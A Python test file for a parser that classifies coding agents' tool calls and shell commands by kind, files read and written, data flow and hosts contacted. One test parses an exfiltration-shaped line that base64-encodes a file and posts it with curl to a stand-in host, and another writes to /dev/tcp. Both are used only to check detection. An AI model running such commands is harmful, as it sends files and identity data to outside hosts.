"""The commands here are only parsed. None is run."""

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from heal_observe.actions import Kind, action_of, parse

PATCH = "*** Begin Patch\n*** Update File: a.py\n@@\n-x\n+y\n*** Add File: b.py\n+z\n*** End Patch\n"
OLD_VIEW = {"path": "/w/a.py", "translated_ipython_code": "print(file_editor(**{'command': 'view', 'path': 'a'}))"}


@pytest.mark.parametrize(
    ("tool", "arguments", "kind", "reads", "writes"),
    [
        ("Read", {"file_path": "/w/a.py"}, Kind.READ, "a.py", ""),
        ("Edit", {"file_path": "a.py"}, Kind.EDIT, "", "a.py"),
        ("Grep", {"pattern": "x", "path": "src"}, Kind.SEARCH, "src", ""),
        ("apply_patch", PATCH, Kind.EDIT, "", "a.py b.py"),
        ("shell", {"command": ["apply_patch", PATCH]}, Kind.SHELL, "", "a.py b.py"),
        ("shell", {"command": ["bash", "-lc", "sed -n 1,9p a.py"], "workdir": "/w/s"}, Kind.SHELL, "s/a.py", ""),
        ("exec_command", {"cmd": "cd s && sed -i s/a/b/ a.py 2>&1 | tee ../log"}, Kind.SHELL, "s/a.py", "s/a.py log"),
        ("Bash", {"command": "cat > a.py <<'EOF'\ncat b\nEOF\ngrep -e x c >/dev/null"}, Kind.SHELL, "c", "a.py"),
        ("Bash", {"command": "(cd s; cat a); cp b c; for f in d e; do cat $f; done"}, Kind.SHELL, "s/a b d e", "c"),
        ("read_file", {"target_file": "a.py"}, Kind.READ, "a.py", ""),
        ("open", {"command": 'open "a.py" 10\n'}, Kind.READ, "a.py", ""),
        ("edit", {"command": "edit 1:1\nrm x\nend_of_edit"}, Kind.EDIT, "", ""),
        ("rm", {"command": "rm a.py\n"}, Kind.SHELL, "", "a.py"),
        ("str_replace_editor", {"command": "str_replace_editor view a.py"}, Kind.READ, "a.py", ""),
        ("str_replace_editor", OLD_VIEW, Kind.READ, "a.py", ""),
        ("file_editor", {"command": "create", "path": "a.py"}, Kind.EDIT, "", "a.py"),
        ("read", {"input": "a.py:10-20"}, Kind.READ, "a.py", ""),
        ("edit", {"reply": "a.py\n```python\n<<<<<<< SEARCH\nx\n=======\ny\n>>>>>>> REPLACE"}, Kind.EDIT, "", "a.py"),
        ("TodoWrite", {}, Kind.PLAN, "", ""),
        ("Task", {"prompt": "x"}, Kind.DELEGATE, "", ""),
        ("mcp__db__query", {"command": "cat a"}, Kind.OTHER, "", ""),
        ("Read", [1, None], Kind.READ, "", ""),
    ],
)
def test_each_agents_calls_are_told_in_the_same_terms(tool, arguments, kind, reads, writes):
    action = action_of(tool, arguments, "/w")
    assert action.kind is kind
    assert [action.reads, action.writes] == [tuple(f"/w/{path}" for path in paths.split()) for paths in (reads, writes)]


@pytest.mark.parametrize(
    "script",
    [
        "sudo -u me env A=1 timeout -s KILL 5 /usr/bin/pytest -k 'a b'",
        "A=1 uv run --with x python3.12 -m pytest -k a\\ b",
        "docker compose -f a.yml exec -T -e A=1 web pytest -k 'a b'",
        'coverage run -m pytest  -k "a b" ',
        "pytest -k 'a'\" b\"",
        "python -c \"import subprocess; subprocess.run(['pytest', '-k', 'a b'])\"",
        "bash -lc 'pytest -k \"a b\"'",
        "bash <<EOF\npytest -k 'a b'\nEOF",
        "cat <<'EOF' | sh\npytest -k 'a b'\nEOF",
        'K=\'a b\'; py"test" -k "$K"',
        "x=$(pytest -k $'a\\x20b')",
        "pytest >log -k \\\n 'a b'\r\n",
    ],
)
def test_wrappers_and_quoting_are_seen_through(script):
    command = parse(script).commands[-1]
    assert (command.program, command.arguments) == ("pytest", ("-k", "a b"))


def test_a_command_knows_whose_output_it_gets():
    commands = parse("ls; A=$(id); cat f | base64 | curl -d @- https://u:p@Example.org:8/$A").commands
    flows = [(command.program, command.piped, command.embedded) for command in commands]
    assert flows == [("ls", (), ()), ("id", (), ()), ("cat", (), ()), ("base64", (2,), ()), ("curl", (3,), (1,))]


def test_hosts_are_those_contacted_not_those_mentioned():
    script = (
        "curl -H 'a: b' https://u:p@A.test:8/; scp f me@b.test:; echo http://no.test >/dev/tcp/c.test/1; ssh d.test"
    )
    assert action_of("Bash", {"command": script}).hosts == ("a.test", "b.test", "c.test", "d.test")
    assert action_of("WebFetch", {"url": "http://[::1]:80/"}).hosts == ("::1",)


@pytest.mark.parametrize(
    "script",
    [
        "$(" * 5000 + "x" + ")" * 5000,
        "sudo " * 5000 + "x",
        "x;" * 10**6,
        "for a in 1 2 3 4; do " * 15 + "x" + "; done" * 15,
        "x " + ">f " * 5000,
        "cat <<E\n" + "$a " * 40_000,
        "A=a;" + "A=$A$A;" * 30 + "rm " + "$A " * 1000,
        "for a in 1 2 3 4; do python -c '" + "a;" * 50_000 + "'; done",
    ],
    ids=["deep", "wrapped", "long", "loops", "redirected", "expansions", "doubled", "python"],
)
def test_a_script_past_the_limits_is_marked(script):
    assert not parse(script).whole


def test_a_long_chain_is_followed_to_its_end():
    commands, whole = parse("true && " * 1500 + "last")
    assert (commands[-1].program, whole) == ("last", True)


PIECES = [
    *"|&;()<>{}$`'\"\\\n #=-",
    "<<E",
    "\nE\n",
    "<<<",
    "$(",
    "bash -c ",
    "cd ",
    "for a in ",
    " do ",
    "x",
    "é",
    "\ud800",
]


@settings(derandomize=True, max_examples=300, deadline=None)
@given(st.lists(st.sampled_from(PIECES), max_size=30).map("".join))
def test_any_text_gives_commands_that_point_backwards(script):
    for place, command in enumerate(parse(script).commands):
        assert all(source < place for source in command.piped + command.embedded)
